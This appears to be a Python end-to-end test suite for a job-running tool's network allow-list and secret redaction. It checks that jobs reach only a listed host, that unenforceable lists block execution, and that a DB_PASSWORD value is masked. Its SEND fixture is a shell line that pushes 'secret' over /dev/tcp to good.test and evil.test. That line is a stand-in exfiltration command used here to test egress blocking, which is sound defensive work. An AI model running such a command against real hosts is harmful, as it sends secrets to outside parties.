"""The network list and redaction from end to end: a real control plane, agent and command line."""

from contextlib import ExitStack

from tests.support.namespace import loopback_only
from tests.support.network_lab import EVIL, GOOD, Lab, without_seccomp
from tests.support.owner import Owner
from tests.support.processes import wait_for
from tests.support.world import World

SEND = "for host in good.test evil.test; do echo secret >/dev/tcp/$host/7000; done; "


def connected(world):
    owner = Owner(world.root / "home")
    said = owner.run("connect", "--store", world.root / "store", "--yes").out
    assert ("policy set --network" in said, "policy set --redact on" in said) == (True, True)
    return owner


@loopback_only
def test_a_listed_host_is_reached_and_no_other_and_the_customer_sees_both():
    with Lab() as lab, ExitStack() as cleanup:
        good, evil = lab.listen((GOOD, 7000)), lab.listen((EVIL, 7000))
        world = World(lab.path, cleanup)
        agent = world.start_agent()
        owner = connected(world)

        world.create("before", "--command", SEND)
        assert "anywhere" in owner.run("approve", "before", "--wait", "--yes").out
        wait_for(lambda: good and evil, "both hosts to hear it")

        change = ("policy", "set", "--network", "ReadOnly=good.test:7000", "--redact", "on")
        done = owner.run(*change, "--yes")
        assert ("Your agent has confirmed" in done.out, "warning" in done.err) == (True, False)
        world.create("after", "--command", SEND + "echo DB_PASSWORD=correct-horse-42")
        assert "only to good.test:7000\n" in owner.run("approve", "after", "--yes").out
        released = owner.json("release", "after", "--wait", "--yes")
        wait_for(lambda: len(good) == 2, "the listed host to hear it again")
        assert evil == ["secret"]
        assert released["connections"]["allowed"] == [{"destination": "good.test:7000", "count": 1}]
        assert [each["destination"] for each in released["connections"]["refused"]] == ["evil.test"]
        assert released["masks"] == {"named-secret": 1}

        retrieved = world.command("retrieve", "after", "--wait")
        assert retrieved.out == "DB_PASSWORD=[REDACTED:named-secret]\n"
        assert "keyturn: refused evil.test" in retrieved.err
        told = agent.log() + agent.get("/metrics")[1] + owner.run("status").out
        assert "evil.test" not in told


@loopback_only
def test_where_a_list_cannot_be_enforced_nothing_runs_and_status_and_doctor_say_why():
    with Lab() as lab, ExitStack() as cleanup:
        lab.start_runner(without_seccomp())
        world = World(lab.path, cleanup, KEYTURN_RUNNER=str(lab.path / "runner.sock"))
        world.start_agent()
        owner = connected(world)
        done = owner.run("policy", "set", "--network", "ReadOnly=none", "--yes")
        assert "cannot enforce" in done.err
        link = world.create("waits", "--command", world.marks.leave())
        assert "cannot enforce" in owner.run("approve", "waits", "--yes").err
        world.wait_for_verdict(link, "network-unenforceable")
        assert "gVisor" in " ".join(owner.json("status")["warnings"])
        doctor = world.run("agent", "doctor", env=world.agent_settings(), status=1)
        assert "gVisor" in doctor.out
        assert (world.marks.count(), world.view(link)["record"]["state"]) == (0, "Submitted")

        owner.run("policy", "set", "--network", "ReadOnly=any", "--yes")
        world.wait_for_state(link, "AwaitingRelease")
        assert world.marks.count() == 1
